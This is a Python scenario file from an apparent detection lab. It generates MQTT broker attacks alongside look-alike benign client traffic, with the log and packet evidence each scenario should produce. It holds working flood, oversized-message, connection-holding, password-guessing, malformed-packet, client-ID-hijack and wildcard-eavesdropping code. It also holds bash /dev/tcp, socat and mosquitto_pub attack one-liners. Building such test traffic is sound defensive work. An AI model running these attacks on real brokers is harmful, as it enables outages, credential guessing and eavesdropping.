"""Attacks on an MQTT broker, and the busy but innocent clients that resemble them."""

import contextlib
import time
from collections.abc import Callable
from functools import partial

from lab import clients, mqtt, standins
from lab.host import Host, in_thread, wait_all
from lab.mqtt import Client
from lab.packets import SYN
from lab.proof import Logged, Seen, Sent
from lab.scenario import Play, Scenario, shell, throttled
from lab.scenarios.guessing import one_by_one
from lab.seal import USER
from lab.stage import Stage
from lab.standins import filler

attack = partial(Scenario, protocol="mqtt", serve="mqtt")
dos = partial(attack, category="dos", pace="flood", wired=True)
quiet = partial(Scenario, protocol="mqtt", serve="mqtt", where="home")
PLAIN, TLS = 1883, 8883
Connect = Callable[..., Client]
PUB, SUB = "mosquitto_pub -h {target} ", "mosquitto_sub -h {target} "
OVER_TLS = "-p 8883 --cafile tls.crt --insecure "
READING = b'{"temperature":21.5,"humidity":48}'


def speaking(act: Callable[[Stage, Connect], object], port: int = PLAIN) -> Play:
    """Every actor acts, in MQTT 3.1.1 on odd seeds and MQTT 5 on even ones."""

    def play(stage: Stage) -> None:
        version = stage.turn(4, 5)
        stage.notes.append(f"protocol level {version}, port {port}")
        stage.each_actor(lambda _: act(stage, partial(Client, stage.target.ip, version=version, port=port)))

    return play


def _name(stage: Stage) -> str:
    return f"client-{stage.rng.getrandbits(24):x}"


def connect_flood(stage: Stage, connect: Connect, rates: tuple[int, ...] = (250, 60)) -> None:
    def hammer(rate: float) -> None:
        for _ in clients.paced(int(min(rate * 12, 200)), rate):
            connect(_name(stage)).socket.close()

    wait_all(in_thread(hammer, stage.turn(*rates) / 6) for _ in range(6))


def publish_flood(stage: Stage, connect: Connect, topics: int = 1) -> None:
    rate, size, qos = stage.turn((3000, 40, 0), (1200, 600, 0), (900, 100, 1))
    client, share = connect(_name(stage)), len(stage.actors)
    in_thread(standins.drain, client.socket)
    for number in clients.paced(rate * (6 if share == 1 else 3) // share, rate / share):
        client.publish(f"home/load/{number % topics}", filler(size), qos, wait=False)


def oversized(stage: Stage, connect: Connect) -> None:
    stage.actor.run("tc qdisc add dev eth0 root tbf rate 30mbit burst 30k latency 200ms")
    client = connect(_name(stage))
    for size in stage.turn([4_000_000] * 3, [12_000_000]):
        client.publish("home/blob", filler(size), 1)


def hold(stage: Stage, connect: Connect) -> None:
    count, rate = stage.turn((400, 50), (160, 8))
    held = wait_all(in_thread(partial(connect, _name(stage), alive=65535)) for _ in clients.paced(count, rate))
    time.sleep(22)
    for client in held:
        client.socket.close()


def guess(stage: Stage, connect: Connect, rates: tuple[float, ...] = (15, 2)) -> None:
    rate = stage.turn(*rates)
    for number in clients.paced(max(40, int(rate * 20)), rate):
        connect(_name(stage), login=(USER, f"secret{number}")).socket.close()


MALFORMED = (
    b"\x30\xff\xff\xff\xff\x7f",  # a length of five bytes
    mqtt.message(0x36, b"\0\3a/b\0\1\0on"),  # QoS 3
    mqtt.message(0x30, b"\xff\xf0ab"),  # a topic longer than its message
    mqtt.message(0x00, b"\0\0"),  # a reserved type
    mqtt.message(0x80, b"\0\1\0\1a\0"),  # SUBSCRIBE without its fixed flags
    mqtt.message(0x30, b"\0\3a/#\0on"),  # a wildcard in a published topic
)


def malform(stage: Stage, connect: Connect) -> None:
    for number in clients.paced(36, stage.turn(3, 1.2)):
        with connect(_name(stage)).socket as connection, contextlib.suppress(OSError):
            connection.sendall(MALFORMED[number % len(MALFORMED)])
            connection.recv(64)


def start_thermostat(stage: Stage) -> None:
    """A device that reconnects whenever it is thrown off."""

    def stay_connected() -> None:
        while True:
            with contextlib.suppress(OSError):
                client = Client(stage.target.ip, "thermostat")
                client.publish("home/thermostat/state", READING)
                standins.drain(client.socket)
            time.sleep(1)

    stage.net.device().start(stay_connected)
    time.sleep(5)


def steal_name(stage: Stage, connect: Connect) -> None:
    start_thermostat(stage)
    for _ in range(14):
        with contextlib.suppress(ConnectionResetError):
            standins.drain(connect("thermostat").socket)
        time.sleep(stage.turn(0.3, 1))


def pass_a_day(stage: Stage) -> None:
    """Twenty-six hours of the same few clients, so that a newcomer stands out."""
    sensors = [host.call(Client, stage.target.ip, f"room-{n}") for n, host in enumerate(stage.crowd(3, 4))]
    sensors[0].subscribe("home/room-1/state")
    for _ in range(26 * 12):
        for number, sensor in enumerate(sensors):
            sensor.publish(f"home/room-{number}/state", READING, retain=True)
            sensor.socket.sendall(mqtt.PING)
        stage.skip(300)


def eavesdrop(stage: Stage, connect: Connect) -> None:
    pass_a_day(stage)
    connect(_name(stage)).subscribe(stage.turn("#", "$SYS/#"))
    time.sleep(1)


def announce(client: Client, devices: int) -> None:
    for number in range(devices):
        config = b'{"name":"Lamp %d","state_topic":"zigbee2mqtt/lamp%d","unique_id":"0x00158d%d"}' % ((number,) * 3)
        client.publish(f"homeassistant/light/lamp{number}/config", config * 3, retain=True)


def retained(stage: Stage, connect: Connect) -> None:
    count = stage.turn(3000, 6000)
    announce(stage.target.call(Client, "127.0.0.1", "bridge"), count)
    time.sleep(2)
    dashboard = connect("dashboard")
    dashboard.subscribe("homeassistant/#")
    in_thread(standins.drain, dashboard.socket)
    time.sleep(8)


def restart(stage: Stage, connect: Connect) -> None:
    listener = stage.bystanders[0].call(Client, stage.target.ip, "home-assistant")
    listener.subscribe("homeassistant/#")
    in_thread(standins.drain, listener.socket)
    for _ in range(2):
        bridge = connect("zigbee2mqtt")
        bridge.publish("zigbee2mqtt/bridge/devices", READING * 5000, retain=True)
        announce(bridge, stage.turn(900, 300))
        for number in clients.paced(80, 25):
            bridge.publish(f"zigbee2mqtt/lamp{number}", READING)
        time.sleep(5)
        bridge.close()


def steady(topic: str, *shapes: tuple[int, float]) -> Callable[[Stage, Connect], None]:
    """Payloads of one size at one rate."""

    def act(stage: Stage, connect: Connect) -> None:
        size, rate = stage.turn(*shapes)
        client = connect(_name(stage))
        for _ in clients.paced(int(rate * 22), rate):
            client.publish(topic, READING if size == len(READING) else filler(size))

    return act


def three_sensors(stage: Stage) -> None:
    def measure(host: Host) -> None:
        client = Client(stage.target.ip, host.mac)
        for _ in clients.paced(200 * 14, 200):
            client.publish("plant/vibration", READING)

    wait_all(host.start(measure, host) for host in stage.crowd(3, 3))


def announce_one_by_one(stage: Stage, connect: Connect) -> None:
    """A script that connects anew for each of its entities."""
    for number in clients.paced(110, 50):
        client = connect(_name(stage))
        client.publish(f"homeassistant/sensor/script{number}/config", READING)
        client.socket.close()


def stale_password(stage: Stage, connect: Connect) -> None:
    for _ in range(60):
        connect("old-plug", login=(USER, "last-year")).socket.close()
        stage.skip(60)


def own_topics(stage: Stage, connect: Connect) -> None:
    sensor = connect("peewit-gateway")
    sensor.publish("peewit/gateway/status", b"online", 1, retain=True)
    for number in clients.paced(120, 12):
        sensor.publish("peewit/gateway/alert/recon", b'{"id":"%d","state":"open"}' % number + READING * 12, 1)
        if number % 20 == 0:
            sensor.publish("peewit/gateway/health", READING * 8, retain=True)


def broker_restart(stage: Stage) -> None:
    def rejoin(host: Host, delay: float) -> None:
        time.sleep(delay)
        client = Client(stage.target.ip, host.mac)
        for topic in ("set", "config", "update"):
            client.subscribe(f"home/{host.mac}/{topic}")
        for _ in clients.paced(4, 0.4):
            client.publish(f"home/{host.mac}/state", READING)

    wait_all(host.start(rejoin, host, stage.rng.uniform(0, 1)) for host in stage.crowd(35, 45))


def connected(least: int) -> list[Logged]:
    return [Logged(least, "mosquitto", "New client connected")]


def refused(least: int) -> list[Logged]:
    return [Logged(least, "mosquitto", "not authori[sz]ed")]


def sent(least: int, has: bytes = b".") -> list[Seen]:
    return [Sent(least, "tcp", has=has)]


def seen(least: int, has: bytes) -> list[Seen]:
    return [Seen(least, "tcp", has=has)]


TAKEN_OVER = [Logged(10, "mosquitto", "already connected")]
BROKEN = [Logged(20, "mosquitto", "malformed|protocol error")]
VIBRATION, SNAPSHOTS = (
    steady("plant/vibration", (len(READING), 200)),
    steady("camera/snapshot", (90_000, 1), (300_000, 0.4)),
)

# fmt: off
ROWS = [
    dos("mqtt-connect-flood", "python", speaking(connect_flood), connected(600), takes=2),
    dos("mqtt-connect-flood-tls", "python", speaking(partial(connect_flood, rates=(50,)), TLS), connected(500)),
    dos("mqtt-connect-flood-several", "python", speaking(partial(connect_flood, rates=(20,))), connected(1000),
        category="ddos", actors=5),
    dos("mqtt-publish-flood", "python", speaking(publish_flood), sent(500, b"home/load"), takes=3),
    dos("mqtt-topic-flood", "python", speaking(partial(publish_flood, topics=100_000)), sent(500, b"home/load")),
    dos("mqtt-publish-flood-tls", "python", speaking(publish_flood, TLS), sent(500)),
    dos("mqtt-publish-flood-several", "python", speaking(publish_flood), sent(500, b"home/load"), category="ddos",
        actors=6),
    dos("mqtt-oversized", "python", speaking(oversized), [*sent(1, b"home/blob"), *sent(150)], pace="other", takes=2),
    dos("mqtt-held", "python", speaking(hold), connected(160), pace="other", takes=2),
    dos("mqtt-held-tls", "python", speaking(hold, TLS), connected(400), pace="other"),
    attack("mqtt-guess", "python", speaking(guess), refused(40), category="bruteforce", takes=2),
    attack("mqtt-guess-tls", "python", speaking(partial(guess, rates=(4,)), TLS), refused(40), category="bruteforce"),
    attack("mqtt-guess-slow", "python", speaking(partial(guess, rates=(0.3,))), refused(40), category="bruteforce",
           pace="slow"),
    attack("mqtt-malformed", "python", speaking(malform), BROKEN, category="anomaly", takes=2),
    attack("mqtt-stolen-id", "python", speaking(steal_name), TAKEN_OVER, category="spoofing", takes=2),
    attack("mqtt-wildcard", "python", speaking(eavesdrop), sent(1, b"^\x82.*#"), category="recon", takes=2,
           background=False),
    dos("mqtt-pub-flood", "mosquitto_pub", shell(throttled("seq -f 'reading %g' 60000 | " + PUB + "-V {v} -t home/x "
        "-l; "
        "sleep 1"), kbit=[1500], v=["5"]), sent(300, b"home/x"), unseen=True),
    dos("mqtt-pub-oversized", "mosquitto_pub", shell(throttled("head -c 9000000 /dev/zero > blob; " + PUB
        + "-q 1 -t home/x -f blob"), kbit=[20000]), [*sent(1, b"home/x"), *sent(150)], pace="other", unseen=True),
    dos("mqtt-sub-held", "mosquitto_sub", shell("for n in $(seq 180); do " + SUB + "-k 65535 -t idle/$n & sleep .05; "
        "done; wait", 35), connected(150), pace="other", unseen=True),
    dos("mqtt-bash-connect-flood", "bash", shell("for n in $(seq 1000 2200); do exec 3<>/dev/tcp/{target}/1883; "
        "printf '\\x10\\x10\\0\\4MQTT\\4\\2\\0\\x3c\\0\\4%s' $n >&3; read -rN1 -u3; read -t .005 -u3 || true; done"),
        connected(1000), unseen=True),
    attack("mqtt-pub-guess", "mosquitto_pub", one_by_one(PUB + "-V 5 -u {user} -P $word -t a -n", 25, 0.2), refused(30),
           category="bruteforce", unseen=True),
    attack("mqtt-pub-guess-tls", "mosquitto_pub", one_by_one(PUB + OVER_TLS + "-u {user} -P $word -t a -n", 30, 0.3),
           refused(25), category="bruteforce", unseen=True),
    attack("mqtt-sub-stolen-id", "mosquitto_sub", shell(SUB + "-i thermostat -t home/thermostat/set", 30,
           before=start_thermostat), TAKEN_OVER, category="spoofing", takes=2, unseen=True),
    attack("mqtt-sub-wildcard", "mosquitto_sub", shell(SUB + "-t '#' -t '$SYS/#'", 5, before=pass_a_day),
           sent(1, b"^\x82.*#"), category="recon", background=False, unseen=True),
    attack("mqtt-socat-malformed", "socat", shell("for n in $(seq 30); do printf "
           "'\\x10\\x0d\\0\\4MQTT\\4\\2\\0\\x3c\\0\\1x"
           "\\x36\\x05\\0\\1a\\0\\1' | socat - TCP:{target}:1883; sleep .4; done"), BROKEN, category="anomaly",
           takes=2, unseen=True),

    quiet("quiet-mqtt-retained", "python", speaking(retained), seen(8, b"homeassistant/light"), takes=2),
    quiet("quiet-mqtt-restart", "python", speaking(restart), seen(4, b"homeassistant/light"), takes=2),
    quiet("quiet-mqtt-snapshots", "python", speaking(SNAPSHOTS), seen(7, b"camera/snapshot"), takes=2),
    quiet("quiet-mqtt-200hz", "python", speaking(VIBRATION), seen(1000, b"plant/vibration"), takes=2),
    quiet("quiet-mqtt-three-200hz", "python", three_sensors, seen(3000, b"plant/vibration"), sensor="target"),
    quiet("quiet-mqtt-script", "python", speaking(announce_one_by_one), seen(100, b"sensor/script")),
    quiet("quiet-mqtt-200hz-tls", "python", speaking(VIBRATION, TLS), [Seen(1000, "tcp", port=TLS)]),
    quiet("quiet-mqtt-stale-password", "python", speaking(stale_password), refused(60), background=False, takes=2),
    quiet("quiet-mqtt-own-topics", "python", speaking(own_topics), seen(100, b"peewit/gateway")),
    quiet("quiet-mqtt-all-reconnect", "python", broker_restart, [Seen(35, "tcp", SYN, PLAIN, distinct="source")]),
    quiet("quiet-mqtt-pub-loop", "mosquitto_pub", shell("for n in $(seq 60); do " + PUB + "{options} -t home/meter "
          "-m $n; sleep 1; done", options=("", OVER_TLS)), connected(60), takes=2),
    quiet("quiet-mqtt-bash-loop", "bash", shell("for n in $(seq 45); do printf "
          "'\\x10\\x0d\\0\\4MQTT\\4\\2\\0\\x3c\\0\\1m"
          "\\x30\\x05\\0\\1t42\\xe0\\0' > /dev/tcp/{target}/1883; sleep 1; done"), seen(40, b"MQTT"), takes=2,
          unseen=True),
    quiet("quiet-mqtt-sub-retained", "mosquitto_sub", shell(SUB + "-V 5 -t 'homeassistant/#' -C 4000; sleep 4",
          before=lambda stage: announce(stage.target.call(Client, "127.0.0.1", "bridge"), 4000)),
          seen(8, b"homeassistant/light"), unseen=True),
]
# fmt: on
